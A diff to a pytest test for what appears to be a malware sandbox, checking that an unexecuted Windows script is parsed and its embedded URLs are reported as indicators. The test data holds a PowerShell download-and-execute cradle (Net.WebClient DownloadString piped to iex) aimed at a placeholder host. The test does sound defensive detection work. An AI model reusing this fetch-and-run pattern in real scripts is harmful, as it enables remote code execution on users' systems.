@@ -80,10 +80,10 @@ def test_entropy(appliance):
 
 
 @pytest.mark.any_engine
-def test_a_windows_script_that_does_not_run_is_read_for_its_commands(appliance):
+def test_a_windows_script_that_does_not_run_is_read_for_its_commands(reader):
     text = "$page = (New-Object Net.WebClient).DownloadString('http://stage.test/a')\r\niex $page\r\n"
     text += "$spare = 'http://spare.test/b'\r\n"
-    run = appliance.detonate(appliance.file("notice.txt", text.encode("utf-16")), "--image", "server")
+    run = reader.detonate(reader.file("notice.txt", text.encode("utf-16")))
     urls = ["http://stage.test/a", "http://spare.test/b"]
     assert run.run["outcome"] == "not_executed" and "windows" in run.run["reason"]
     assert [row["value"] for row in run.report["iocs"] if row["role"] == "embedded"] == urls
